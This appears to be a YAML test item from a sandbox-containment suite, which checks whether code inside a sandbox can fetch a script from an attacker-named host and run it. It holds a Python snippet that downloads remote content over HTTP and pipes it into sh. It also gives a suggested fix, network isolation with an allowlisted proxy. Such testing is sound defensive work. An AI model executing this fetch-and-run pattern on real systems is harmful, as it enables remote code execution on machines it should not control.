id: network/download-and-run-python
kind: hostile
purpose: Fetches a script by its host's name and runs it, from Python.
severity: critical
references: [T1105, T1059.006]
success: { arrived: attacker-web }
fix: Give the sandbox a network namespace of its own, and let it out only through a proxy with an allowlist.
python: |
  in_arena()
  import subprocess
  import urllib.request

  attempt()
  script = urllib.request.urlopen("http://" + {{attacker-web.name}} + "/" + {{mark}}, timeout=2).read()
  subprocess.run(["sh"], input=script, check=True)
